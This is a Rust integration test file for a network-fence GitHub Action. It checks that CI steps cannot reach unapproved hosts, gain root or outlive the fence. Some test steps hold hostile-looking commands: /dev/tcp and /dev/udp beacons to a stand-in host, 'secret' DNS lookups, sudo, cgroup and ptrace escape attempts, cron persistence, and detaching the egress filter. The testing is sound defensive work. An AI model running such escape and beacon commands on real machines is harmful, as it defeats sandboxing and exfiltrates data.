//! The GitHub action without a `run` input, in the cgroup and with the rights of a hosted runner.

use fence_lab::*;
use serde_json::Value;

use crate::containers::import_image;
use crate::machine::Machine;

/// Azure's agent, which polls its platform, and two services that look names up unasked.
const BACKGROUND: [(&str, &str, &str); 3] = [
    (
        "walinuxagent",
        "azure.slice",
        "curl -fsS -o /dev/null http://PLATFORM/ || touch /tmp/agent-cut-off",
    ),
    ("snapd", "system.slice", "getent hosts api.snapcraft.io"),
    ("motd-news", "system.slice", "curl -s http://PLATFORM/"),
];
/// What the images of hosted runners let everyone write.
const OPEN_DIRECTORIES: &str =
    "/opt /usr/local/bin /usr/share /usr/share/dbus-1 /usr/share/dbus-1/system.d";

/// A [`runner`] with all else that a hosted one has.
struct Hosted(Machine);

impl Hosted {
    fn new() -> Self {
        let machine = runner();
        machine.http((spare(31), 80));
        for (unit, slice, script) in BACKGROUND {
            let script = script.replace("PLATFORM", &spare(31).to_string());
            machine.run(format!(
                "systemd-run --collect --unit {unit} --slice {slice} sh -c 'while :; do {script}; sleep 2; done'"
            ));
        }
        machine.run(format!(
            "mkdir -p /opt/agent /opt/hostedtoolcache; cp /usr/bin/sleep /opt/agent; systemd-run --collect --unit provisioner /opt/agent/sleep 1h
             chmod 777 {OPEN_DIRECTORIES} /opt/agent /opt/hostedtoolcache"
        ));
        Self(machine)
    }
}

impl Drop for Hosted {
    fn drop(&mut self) {
        let units = BACKGROUND.map(|(unit, ..)| unit).join(" ");
        self.0
            .root(format!(
                "systemctl stop {units} provisioner; chmod 755 {OPEN_DIRECTORIES}; rm -rf /opt/*"
            ))
            .run();
    }
}

fn runner() -> Machine {
    let machine = Machine::new();
    machine.http((ALLOWED, 80));
    machine.http((ALLOWED_V6, 80));
    import_image(&machine, "docker");
    machine.install_action(ALICE.project().join("fence"));
    machine
}

fn runner_service(machine: &Machine) -> Job<'_> {
    machine.root(format!(
        "systemd-run --quiet --pipe --collect --unit hosted-compute-agent --uid alice \
         --property SupplementaryGroups=docker --working-directory {} bash runner.sh 2>&1",
        ALICE.project().display()
    ))
}

/// Runs `script` as the runner's service, and waits until the machine is as it was.
fn job(machine: &Machine, script: &str) -> Output {
    machine.write(ALICE.project().join("runner.sh"), script);
    let output = runner_service(machine).run();
    eventually("the fence is gone", || {
        machine
            .run("fence ps; ls /run")
            .lines()
            .all(|line| !line.contains("the host") && !line.starts_with("fence-"))
    });
    output
}

/// A runner in bash: the action with `inputs`, one step, a connection of the runner's own, and the post step.
fn short_job(machine: &Machine, inputs: &str, step: &str) -> Output {
    machine.write(ALICE.project().join("step.sh"), step);
    let script = format!(
        r#"export RUNNER_TEMP=$(mktemp -d) GITHUB_ACTIONS=true
        export GITHUB_OUTPUT=$RUNNER_TEMP/output GITHUB_STATE=$RUNNER_TEMP/state GITHUB_STEP_SUMMARY=$RUNNER_TEMP/summary
        inputs="INPUT_FENCE-PATH=/usr/bin/fence INPUT_ALLOW=allowed.test {inputs}"
        env $inputs node fence/action/main.mjs || exit
        GITHUB_ACTION=step bash step.sh
        exec 3<>/dev/tcp/other.test/80 && echo "the runner connected"
        env $inputs $(sed s/^/STATE_/ $GITHUB_STATE) node fence/action/post.mjs
        echo "post exited with $?"; cat $GITHUB_STEP_SUMMARY"#
    );
    job(machine, &script)
}

#[test]
fn under_act_every_later_step_and_container_is_fenced_and_the_post_step_reports() {
    let machine = runner();
    let stolen = machine.tcp((OTHER, 443));
    let agent = machine.http((spare(30), 80));
    for (name, text) in [
        (".github/workflows/ci.yml", include_str!("workflow.yml")),
        (
            "fetch/action.yml",
            "runs: { using: node20, main: main.mjs }",
        ),
        ("fetch/main.mjs", include_str!("fetch.mjs")),
        (
            "image/Dockerfile",
            "FROM my-image\nRUN wget -qO- http://allowed.test/ && ! nslookup secret-by-build.test",
        ),
    ] {
        machine.write(ALICE.project().join(name), text);
    }
    // The machine's agent starts a process for each report.
    let script = format!(
        "git init --quiet
         while sleep 3; do curl -fsS -o /dev/null http://{}/ || echo 'the agent was cut off'; done &
         ACT_DISABLE_VERSION_CHECK=1 /lab/act --platform self-hosted=-self-hosted --no-cache-server",
        spare(30)
    );
    let log = job(&machine, &script).exits(1);
    machine.run("docker rm --force service leaker");
    for expected in [
        "hello from allowed.test",
        "secret-by-action.test refused",
        "root:x:0:",
        "DNS refused",
        "HTTPS refused",
        "container refused",
        "::warning title=fence::secret-by-dns.other.test denied",
        "Failure - Post ./fence",
        "exit status 123",
    ] {
        assert!(log.stdout.contains(expected), "no {expected:?} in {log}");
    }
    assert!(
        !log.stdout.contains("cut off") && !log.stdout.contains("Failure - Main"),
        "{log}"
    );
    assert!(agent.seen().len() > 1);
    assert_eq!((machine.dns().asked("secret"), stolen.seen().len()), (0, 0));

    let receipt: Value =
        serde_json::from_str(&machine.run("fence report /tmp/job.jsonl --format json")).unwrap();
    let origin = |host: &str| {
        let row = receipt["denials"]
            .as_array()
            .unwrap()
            .iter()
            .find(|row| row["host"] == host);
        row.unwrap_or_else(|| panic!("no {host} in {receipt:#}"))["origin"].clone()
    };
    assert_eq!(origin("secret-by-action.test")["step"], "javascript");
    assert_eq!(origin("secret-by-build.test")["step"], "build");
    assert_eq!(origin("secret-by-dns.other.test")["step"], "leak");
    assert_eq!(origin("secret-by-container.test")["container"], "leaker");
}

#[test]
fn a_lockdown_leaves_a_step_no_way_to_root_or_to_the_runners_exemption_and_ends_with_the_job() {
    let machine = runner();
    let other = machine.http((OTHER, 80));
    let step = format!(
        r#"curl -fsS http://allowed.test/
        sudo -n true && echo "ESCAPED by sudo"
        docker ps && echo "ESCAPED by Docker"
        echo 0 >/sys/fs/cgroup/system.slice/hosted-compute-agent.service/cgroup.procs && echo "ESCAPED by cgroup"
        probe trace $PPID && echo "ESCAPED by ptrace"
        curl -fsS http://{OTHER}/ && echo "ESCAPED"
        resolvectl query secret-by-bus.test
        ln -s /run/systemd/resolve/io.systemd.Resolve resolver
        varlinkctl call ./resolver io.systemd.Resolve.ResolveHostname '{{"name": "secret-by-link.test"}}'
        env INPUT_RUN=true INPUT_FENCE-PATH=fence node fence/action/main.mjs
        setsid sh -c 'until curl -s http://{OTHER}/; do sleep 1; done' >/dev/null 2>&1 &"#
    );
    let log = short_job(&machine, "", &step).prints("hello from allowed.test");
    let log = log
        .prints("the runner connected")
        .prints("post exited with 0")
        .prints("step step, hosted-compute-agent.service");
    assert!(
        !log.stdout.contains("ESCAPED") && !log.stdout.contains("no_lockdown"),
        "{log}"
    );
    log.prints("lockdown has taken the sudo")
        .prints("::error title=fence::A step ran sudo")
        .prints("`lockdown: false`");
    assert_eq!((other.seen().len(), machine.dns().asked("secret")), (0, 0));
    job(
        &machine,
        "sudo -n true && docker ps && resolvectl query other.test",
    )
    .succeeds();
}

#[test]
fn a_fence_that_a_step_removes_or_kills_fails_the_job() {
    let machine = runner();
    machine.http((OTHER, 80));
    let no_lockdown = "INPUT_LOCKDOWN=false";
    let clean = short_job(&machine, no_lockdown, "true").prints("post exited with 0");
    clean
        .prints("## fence: nothing denied, 0 hosts reached\n")
        .prints("could remove the fence");
    let mistake = short_job(&machine, "INPUT_PRESETS=gitbub", "true").exits(125);
    assert!(
        mistake
            .stdout
            .starts_with("::error title=fence::cannot fence the job: ")
            && mistake.stdout.contains("gitbub"),
        "{mistake}"
    );
    let root = "sudo env -u SUDO_UID";
    let run = format!("set -- $({root} fence ps | tail -1)");
    for removal in [
        format!("{root} fence detach $1"),
        "sudo kill -KILL $2".into(),
        "sudo bpftool cgroup detach /sys/fs/cgroup cgroup_inet_egress name egress".into(),
    ] {
        let log = short_job(&machine, no_lockdown, &format!("{run}; {removal}"));
        log.prints("post exited with 125")
            .prints("::error title=fence::The fence was removed")
            .prints("but the fence was removed");
    }
}

#[test]
fn under_an_audit_the_post_step_fails_on_a_host_that_the_baseline_lacks() {
    let machine = runner();
    machine.http((OTHER, 80));
    let known = "curl -fsS http://allowed.test/";
    let record = format!("fence run --audit --receipt /tmp/baseline.json -- {known}");
    machine.sh(record).run().succeeds();
    let inputs = "INPUT_AUDIT=true INPUT_BASELINE=/tmp/baseline.json";
    short_job(&machine, inputs, known).prints("post exited with 0");
    short_job(&machine, inputs, "curl -fsS http://other.test/")
        .prints("post exited with 1\n")
        .prints("1 new target")
        .prints("curl -fsS http://other.test/");
}

#[test]
fn on_a_hosted_machine_the_documented_inputs_pass_and_only_a_steps_denial_fails() {
    let Hosted(machine) = &Hosted::new();
    let workflow = crate::machine::document("docs/ci.md");
    assert!(workflow.contains("presets: github github-actions\n          allow: api.example.com:443\n          fail-on-deny: true\n"));
    let inputs = "INPUT_PRESETS=github-actions INPUT_FAIL-ON-DENY=true";
    let step = r#"curl -fsS http://allowed.test/; sleep 5
        touch /opt/hostedtoolcache/node || echo BROKEN
        for path in /usr/local/bin/run-parts /usr/share/dbus-1/system.d/root.conf /opt/agent/plugin; do touch $path && echo ESCAPED; done
        mv /usr/share/dbus-1 /usr/share/moved && echo ESCAPED
        cp $(sed -n 's/^receipt=//p' $GITHUB_OUTPUT) /tmp/job.json"#;
    let log = short_job(machine, inputs, step)
        .prints("post exited with 0")
        .prints("lets steps write in /opt and /usr/share");
    assert!(
        !log.stdout.contains("ESCAPED") && !log.stdout.contains("BROKEN"),
        "{log}"
    );
    assert!(!std::fs::exists("/tmp/agent-cut-off").unwrap());
    let receipt = receipt::Receipt::read("/tmp/job.json");
    assert!(
        receipt
            .limit("excepted")
            .contains("azure.slice/walinuxagent.service")
    );
    let denials = receipt.json["denials"].to_string();
    assert!(
        denials.contains("api.snapcraft.io") && denials.contains("motd-news.service"),
        "{denials}"
    );
    machine
        .sh("touch /usr/local/bin/again && rm /usr/local/bin/again")
        .run()
        .succeeds();

    short_job(machine, inputs, "getent hosts api.snapcraft.io").prints("post exited with 123");
    let audit = "INPUT_AUDIT=true INPUT_BASELINE=/tmp/quiet.json";
    machine
        .sh("fence run --receipt /tmp/quiet.json -- true")
        .run()
        .succeeds();
    short_job(machine, audit, "sleep 5").prints("post exited with 0");
}

#[test]
fn a_cancel_during_set_up_and_a_killed_guard_leave_the_machine_as_it_was() {
    let machine = runner();
    let socket_mode = || machine.run("stat --format %a /run/docker.sock");
    let before = socket_mode();
    let start = r#"export RUNNER_TEMP=$(mktemp -d); export GITHUB_OUTPUT=$RUNNER_TEMP/o GITHUB_STATE=$RUNNER_TEMP/s"#;
    let main = "env INPUT_FENCE-PATH=/usr/bin/fence node fence/action/main.mjs";
    // The step that started the guard is gone before the fence is up.
    let cancel = format!(
        r#"{start}; {main} & until [ -e /run/fence-guard ]; do sleep 0.02; done
        kill -TERM $!; wait; until [ -s /run/fence-job-$$/events.jsonl ]; do sleep 0.1; done; sleep 10"#
    );
    job(&machine, &cancel);
    assert_eq!(socket_mode(), before);

    machine.write(
        ALICE.project().join("runner.sh"),
        format!("{start}; {main}; echo fenced; read -r _"),
    );
    let mut killed = runner_service(&machine).spawn();
    killed.expect("fenced");
    let supervisor = machine.run("fence ps | awk 'NR == 2 { print $2 }'");
    machine.run(format!("kill -KILL $(ps -o ppid= -p {supervisor})"));
    killed.wait();
    assert_eq!(socket_mode(), "0");
    // What an administrator would do to get the runner going again.
    machine.run("rm /etc/sudoers.d/zzzz-fence-lockdown; rm -r /run/fence-job-*");
    short_job(&machine, "", "true").prints("post exited with 0");
    assert_eq!(socket_mode(), before);
}

#[test]
fn what_a_step_hands_to_the_users_manager_or_to_cron_does_not_outlive_the_fence() {
    let machine = runner();
    let other = machine.udp_sink((OTHER, 7000));
    machine.write(
        "/tmp/beacon.sh",
        format!("while :; do echo >/dev/udp/{OTHER}/7000; sleep 0.2; done 2>/dev/null"),
    );
    machine.run(format!("systemctl start user@{} cron", ALICE.uid));
    let as_user = "export XDG_RUNTIME_DIR=/run/user/$(id -u)";
    machine
        .sh(format!(
            "{as_user}; systemd-run --user --unit earlier sleep 1h"
        ))
        .run()
        .succeeds();
    let step = format!(
        "{as_user}; systemd-run --user --unit now bash /tmp/beacon.sh
         systemd-run --user --unit later --on-active 1h bash /tmp/beacon.sh
         echo '* * * * * bash /tmp/beacon.sh' | crontab - && echo ESCAPED; sleep 1"
    );
    let log = short_job(&machine, "", &step).prints("Running timer as unit: later.timer");
    assert!(!log.stdout.contains("ESCAPED"), "{log}");
    let units = machine
        .sh(format!(
            "{as_user}; sleep 1; systemctl --user is-active earlier now later.timer"
        ))
        .run();
    machine.run(format!("systemctl stop user@{}", ALICE.uid));
    assert_eq!(units.stdout, "active\ninactive\ninactive\n");
    assert_eq!(other.seen().len(), 0);
}
